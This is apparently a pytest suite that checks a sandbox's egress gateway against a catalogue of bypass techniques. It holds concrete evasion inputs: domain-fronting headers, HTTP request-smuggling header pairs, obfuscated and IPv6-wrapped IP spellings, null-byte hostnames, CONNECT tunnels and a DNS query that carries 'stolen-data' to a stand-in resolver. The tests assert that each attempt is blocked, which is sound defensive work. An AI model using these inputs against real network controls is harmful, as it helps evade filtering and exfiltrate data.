"""The classes of bypass in docs/security.md, by number. Each test also shows allowed traffic passing."""

import base64
import struct
from concurrent.futures import ThreadPoolExecutor

import pytest
from harness.egress import API, HELLO, OTHER, WELCOME, curl, egress_log, only, python, send, set_policy
from harness.timing import eventually
from harness.world import ECHO_PORT, GREETING_PORT, OTHER_PLAIN_PORT, OTHER_TLS_PORT, STRANGER, UNOPENED, WEB

OPEN = {"egress": {"default_action": "allow"}}


@pytest.fixture(scope="module")
def module_sandbox(shared_world):
    sandbox = shared_world[1].create(snapshots={"enabled": False})
    shared_world[1].lasting_ids.add(sandbox.id)
    yield sandbox
    sandbox.delete()


@pytest.fixture
def guest(module_sandbox, online):
    """Gives a sandbox that tests share this policy, and just these secrets."""

    def configure(policy, secrets=()):
        for name in module_sandbox.info()["secrets"]:
            online.api.delete(f"{module_sandbox.path}/secrets/{name}").expect()
        set_policy(module_sandbox, policy)
        for name in secrets:
            online.api.put(f"{module_sandbox.path}/secrets/{name}").expect()
        return module_sandbox

    return configure


def sized(length_bytes, data):
    return len(data).to_bytes(length_bytes, "big") + data


def extension(kind, data):
    return struct.pack("!H", kind) + sized(2, data)


def client_hello(name, first=b"", record_bytes=16384):
    """TLS 1.2, in which the certificate that answers it can be read."""
    named = extension(0, sized(2, b"\0" + sized(2, name))) if name else b""
    extensions = first + named + extension(10, sized(2, b"\0\x17")) + extension(13, sized(2, b"\4\3"))
    message = b"\1" + sized(3, b"\3\3" + bytes(33) + sized(2, b"\xc0\x2b") + b"\1\0" + sized(2, extensions))
    pieces = (message[at : at + record_bytes] for at in range(0, len(message), record_bytes))
    return b"".join(b"\x16\3\1" + sized(2, piece) for piece in pieces)


def answerer(sandbox, hello):
    """Whose certificate answers a hello that is sent to the allowed host's address."""
    program = f"""
import contextlib
c = socket.create_connection(({API!r}, 443)); c.sendall({hello!r})
with contextlib.suppress(OSError):  # It may have been reset already.
    c.shutdown(socket.SHUT_WR)
print(rest(c))"""
    reply = python(sandbox, program)
    return "gateway" if "Spaceport gateway" in reply else "host" if "mock host" in reply else "nobody"


def request(host, more=""):
    return f"GET / HTTP/1.1\r\nHost: {host}\r\n{more}Connection: close\r\n\r\n".encode()


def hosts_asked(world):
    return {seen.headers["host"] for seen in world.requests}


def test_01_an_allowed_name_at_a_strangers_address(guest, world):
    sandbox = guest(only(API))
    for scheme, port in (("http", 80), ("https", 443)):
        assert curl(sandbox, f"--resolve {API}:{port}:{STRANGER} {scheme}://{API}/") == HELLO
    assert curl(sandbox, f"http://{STRANGER}/").endswith("403")
    assert set(world.connections) == {WEB}


def test_02_a_name_that_is_rebound(guest, world):
    host = "rebound.mock.test"
    sandbox = guest(only(host))
    assert curl(sandbox, f"https://{host}/").endswith("200")
    world.addresses[host] = UNOPENED
    assert curl(sandbox, f"https://{host}/").endswith("Rule: egress_open_ranges\n 403")
    assert UNOPENED not in world.connections


def test_03_another_tenant_of_a_shared_address(guest, world):
    sandbox = guest(only(API))
    assert curl(sandbox, f"https://{API}/") == HELLO
    assert curl(sandbox, f"--connect-to {OTHER}:443:{API}:443 https://{OTHER}/").endswith("403")
    assert curl(sandbox, f"--resolve {OTHER}:443:{WEB} https://{OTHER}/").endswith("403")
    assert send(sandbox, API, 80, b"\r\n" + request(OTHER)) == ""
    assert hosts_asked(world) == {API}


def test_04_domain_fronting(guest, online, world):
    sandbox = guest(OPEN)
    fronted = f"-H 'Host: {OTHER}' https://{API}"
    online.cli.output("policy", "set", sandbox.id, "--allow", API)
    for port in (443, OTHER_TLS_PORT):
        assert curl(sandbox, f"{fronted}:{port}/").endswith("421")
        assert curl(sandbox, f"--no-alpn {fronted}:{port}/").endswith("421")
    assert curl(sandbox, f"https://{API}/") == HELLO
    assert hosts_asked(world) == {API}
    for choice in (["--tls-interception", "off"], ["--tls-exempt", API]):
        online.cli.output("policy", "set", sandbox.id, "--allow", API, *choice)
        assert curl(sandbox, f"{fronted}/") == f"hello from {OTHER} 200"


def test_04_a_plain_request_that_passes_for_another_protocol(guest, world):
    disguised = b" " + request(OTHER)
    assert send(guest(OPEN), API, OTHER_PLAIN_PORT, disguised).endswith(f"hello from {OTHER}")
    world.forget()
    sandbox = guest(only(API))
    assert send(sandbox, API, OTHER_PLAIN_PORT, disguised) == ""
    assert send(sandbox, API, OTHER_PLAIN_PORT, request(API)).startswith("HTTP/1.1 200")
    assert hosts_asked(world) == {API}


def test_05_a_later_request_for_another_host(guest, world):
    sandbox = guest(only(API, "h2.mock.test"))
    replies = send(sandbox, API, 80, f"GET / HTTP/1.1\r\nHost: {API}\r\n\r\n".encode() + request(OTHER))
    assert replies.startswith("HTTP/1.1 200")
    assert "HTTP/1.1 421" in replies
    assert curl(sandbox, f"--request-target https://{OTHER}/ https://{API}/").endswith("421")
    second = f"--next -s -w ' %{{http_code}} %{{num_connects}}' -H 'Host: {OTHER}' https://h2.mock.test/"
    streams = curl(sandbox, f"https://h2.mock.test/ {second}")
    assert streams.startswith(" 200")
    assert streams.endswith("421 0")
    assert len(world.requests) == 2


def test_06_an_encrypted_hello_is_never_passed_on(guest):
    sandbox = guest(only(API, tls_interception="off"))
    assert answerer(sandbox, client_hello(API.encode())) == "host"
    assert answerer(sandbox, client_hello(API.encode(), extension(0xFE0D, bytes(64)))) == "gateway"


def test_07_a_split_or_long_hello(guest):
    sandbox = guest(only(API, tls_interception="off"))
    padding = extension(21, bytes(5000))
    assert answerer(sandbox, client_hello(API.encode(), padding, 100)) == "host"
    assert answerer(sandbox, client_hello(OTHER.encode(), padding, 100)) == "gateway"
    assert answerer(sandbox, client_hello(b"")) == "gateway"


def test_07_a_hello_that_pauses_until_it_is_passed_on(guest):
    def answer(sandbox):
        hello = client_hello(OTHER.encode())
        before = len(egress_log(sandbox))
        program = f"""
import contextlib, os, time
c = socket.create_connection(({API!r}, {OTHER_TLS_PORT})); c.sendall({hello[:1]!r})
while not os.path.exists("go"):
    time.sleep(0.1)
os.remove("go"); c.sendall({hello[1:]!r})
with contextlib.suppress(OSError):
    c.shutdown(socket.SHUT_WR)
print(rest(c))"""
        with ThreadPoolExecutor(1) as pool:
            reply = pool.submit(python, sandbox, program)
            eventually(lambda: any(r["bytes_sent"] for r in egress_log(sandbox)[before:]), "the first byte")
            sandbox.run("touch go")
            return reply.result()

    assert "mock host" in answer(guest(OPEN))
    assert answer(guest(only(API))) == "b''"


def test_08_data_in_dns_labels(guest, world):
    sandbox = guest(only(API))
    assert curl(sandbox, "http://stolen-data.mock.test/").endswith("403")
    query = b"\0\1\1\0\0\1\0\0\0\0\0\0\x0bstolen-data\4test\0\0\1\0\1"
    program = f"""
udp = socket.socket(type=socket.SOCK_DGRAM); udp.connect(("203.0.113.53", 53)); udp.send({query!r})
tcp = socket.create_connection(("203.0.113.53", 53)); tcp.sendall({sized(2, query)!r})
print(udp.recv(512)[-4] >> 4, tcp.recv(512)[-4] >> 4)"""
    assert python(sandbox, program) == "15 15"  # Both are synthetic.
    assert curl(sandbox, f"http://{API}/") == HELLO
    assert set(world.lookups) == {API}


def test_09_other_transports(online, world):
    sandbox = online.create()
    sender = f"s = socket.socket(type=socket.SOCK_DGRAM); s.connect(({API!r}, {ECHO_PORT}))\n"
    python(sandbox, sender + "s.send(b'unruled')")
    eventually(lambda: [r["verdict"] for r in egress_log(sandbox)] == ["refused"], "the refusal")
    assert sandbox.exec(["ping", "-c1", "-W1", WEB], user="root")["exit_code"] == 1

    set_policy(sandbox, only(API, {"domain": API, "protocol": "udp", "ports": [ECHO_PORT]}))
    assert python(sandbox, sender + "for n in b'12': s.send(bytes([n])); print(s.recv(9))") == "b'1'\nb'2'"
    assert world.datagrams == [b"1", b"2"]
    tunnel = f"CONNECT {STRANGER}:443 HTTP/1.1\r\nHost: {API}\r\n\r\n".encode()
    assert send(sandbox, API, 80, tunnel).startswith("HTTP/1.1 403")
    assert world.requests == []


def test_10_ipv6_wrappers_of_a_denied_address(guest, world):
    sandbox = guest({"egress": {"default_action": "allow", "deny": [{"ip": STRANGER}]}})
    for wrapped in (f"::ffff:{STRANGER}", f"64:ff9b::{STRANGER}", "2002:cb00:7142::"):
        assert "Rule: egress.deny[0]" in send(sandbox, API, 80, request(f"[{wrapped}]")), wrapped
    assert send(sandbox, API, 80, request(f"[::ffff:{WEB}]")).startswith("HTTP/1.1 200")
    assert set(world.connections) == {WEB}


def test_11_other_spellings_of_an_address(guest, world):
    sandbox = guest({"egress": {"default_action": "allow", "deny": [{"ip": STRANGER}]}})
    for spelling in ("3405803842", "0xcb007142", "0313.0.0161.0102", "203.0.28994"):
        assert send(sandbox, API, 80, request(spelling)).startswith("HTTP/1.1 400"), spelling
    assert curl(sandbox, f"http://{WEB}/").endswith("200")
    assert set(world.connections) == {WEB}
    assert set(world.lookups) == {API}


def test_12_a_null_byte_in_a_name(guest, world):
    sandbox = guest(only({"wildcard_domain": "*.mock.test"}, tls_interception="off"))
    assert answerer(sandbox, client_hello(b"stranger.test\0.mock.test")) != "host"
    assert send(sandbox, API, 80, request("stranger.test\0.mock.test")).startswith("HTTP/1.1 400")
    assert answerer(sandbox, client_hello(API.encode())) == "host"
    assert set(world.lookups) == {API}


def test_13_other_spellings_of_a_name(guest, world):
    sandbox = guest({"egress": {"default_action": "allow", "deny": [{"domain": OTHER}]}})
    for spelling in (OTHER.upper(), f"{OTHER}.", f"{OTHER}..", "other%2emock.test", "other\u3002mock.test"):
        assert send(sandbox, API, 80, request(spelling)).startswith("HTTP/1.1 40"), spelling
    assert world.requests == []
    assert send(sandbox, API, 80, request(f"{API.upper()}.")).startswith("HTTP/1.1 200")


def test_13_a_denied_names_own_address(guest, world):
    sandbox = guest({"egress": {"default_action": "allow", "deny": [{"domain": OTHER}]}})
    assert curl(sandbox, f"http://{WEB}/").endswith("Rule: egress.deny[0]\n 403")
    assert curl(sandbox, f"http://{API}/") == HELLO
    assert hosts_asked(world) == {API}


def test_14_a_redirect_carries_no_secret(guest, world, token):
    sandbox = guest(OPEN, secrets=["key"])
    assert curl(sandbox, f"--location-trusted https://{API}/redirect").endswith("200")
    first, second = world.requests
    assert first.headers["authorization"] == f"Bearer {token}"
    assert second.headers["host"] == OTHER
    assert token not in str(second)


def test_15_no_secret_goes_over_plain_http_or_to_an_unverified_host(guest, online, world, token):
    online.cli.output(
        "secret", "set", "wide", "--host", "uncertified.test", "--host", f"{API}:80", stdin=token.encode()
    )
    sandbox = guest(OPEN, secrets=["key", "wide"])
    assert curl(sandbox, f"http://{API}/private").endswith("401")
    assert "certificate" in curl(sandbox, "https://uncertified.test/private")
    assert token not in str(world.requests)
    assert curl(sandbox, f"https://{API}/private") == WELCOME


def test_16_reflection(guest, world, token):
    sandbox = guest(OPEN, secrets=["key"])
    reflected = curl(sandbox, f"--include https://{API}/reflect")
    assert world.requests[0].headers["authorization"] == f"Bearer {token}"
    assert reflected.count("Bearer " + "*" * len(token)) == 2
    assert base64.b64encode(f"xBearer {token}".encode()).decode()[16:32] not in reflected
    assert curl(sandbox, f"--compressed https://{API}/gzip").endswith("502")
    assert curl(sandbox, f"-X TRACE https://{API}/").endswith("200")
    assert "authorization" not in world.requests[-1].headers


def test_17_request_smuggling(guest, world):
    sandbox = guest(only(API))
    for more in ("Content-Length: 4\r\nTransfer-Encoding: chunked\r\n", "A: b\nC: d\r\n", "A: b\r\n c\r\n"):
        assert send(sandbox, API, 80, request(API, more)).startswith("HTTP/1.1 400"), more
    assert world.requests == []
    assert send(sandbox, API, 80, request(API, "A: b\r\n")).startswith("HTTP/1.1 200")


def test_18_an_upgrade_is_no_blind_tunnel(guest):
    sandbox = guest(only({"domain": API, "methods": ["GET"]}))
    head = f"GET /switch HTTP/1.1\r\nHost: {API}\r\nConnection: Upgrade\r\nUpgrade: %s\r\n\r\nraw\n"
    assert send(sandbox, API, 80, (head % "websocket").encode()).startswith("HTTP/1.1 403")
    set_policy(sandbox, only({"domain": API, "methods": ["GET"], "websocket": True}))
    assert "switched protocols unasked" in send(sandbox, API, 80, (head % "tunnel").encode())
    assert send(sandbox, API, 80, (head % "websocket").encode()).endswith("raw\n")


def test_19_the_guests_own_account_on_an_allowed_host(guest, world, token):
    rule = {"domain": API, "methods": ["POST"], "path_prefixes": ["/ours"], "max_upload_bytes": 8}
    sandbox = guest(only(rule), secrets=["key"])
    theirs = "-H 'Authorization: theirs' -H 'X-Api-Key: theirs' -b session=theirs"
    assert curl(sandbox, f"{theirs} -d small https://{API}/ours") == HELLO
    assert curl(sandbox, f"--path-as-is -d small https://{API}/ours/../theirs").endswith("403")
    assert curl(sandbox, f"-d much-too-large https://{API}/ours").endswith("403")
    (seen,) = world.requests
    assert (seen.body, seen.headers["authorization"]) == (b"small", f"Bearer {token}")
    assert "theirs" not in str(seen)


def test_20_the_gateway_and_the_server_are_out_of_reach(online, world, token):
    neighbour = online.create(secrets=["key"])
    sandbox = online.create()
    api_host = online.api.origin.removeprefix("http://")
    reply = send(sandbox, API, int(api_host.split(":")[1]), request(api_host))
    assert "Rule: egress_open_ranges" in reply
    # The neighbour has the same source address, and that earns this sandbox nothing.
    assert sandbox.run(f"curl -s -w %{{http_code}} https://{API}/private").endswith("401")
    assert curl(neighbour, f"https://{API}/private") == WELCOME


def test_21_a_rollback_revives_no_authority(online, world, token):
    sandbox = online.create(network_policy=only(API, OTHER), secrets=["key"])
    curl(sandbox, f"-d before https://{API}/earlier")
    sandbox.start(f"mkfifo said; socat -u - TCP:{OTHER}:{ECHO_PORT} <>said")
    eventually(lambda: any(r["port"] == ECHO_PORT for r in egress_log(sandbox)), "the connection")
    snapshot = sandbox.act("checkpoint")["snapshot_id"]
    sandbox.run("printf later >said")
    eventually(lambda: any(r["bytes_received"] == len("later") for r in egress_log(sandbox)), "the echo")
    assert curl(sandbox, f"-d order https://{API}/private/orders") == WELCOME
    curl(sandbox, f"https://{API}/private/orders")
    send(sandbox, OTHER, GREETING_PORT, b"")
    online.cli.output("policy", "set", sandbox.id, "--allow", API, "--remove-secret", "key")

    effects = sandbox.act("rollback", {"snapshot": snapshot})["outside_effects"]
    assert [(r["method"], r["path"]) for r in effects["requests"]] == [("POST", "/private/orders")]
    assert (effects["request_count"], effects["unread_connections"]) == (1, 2)
    assert curl(sandbox, f"https://{API}/private").endswith("401")
    assert curl(sandbox, f"https://{OTHER}/").endswith("403")
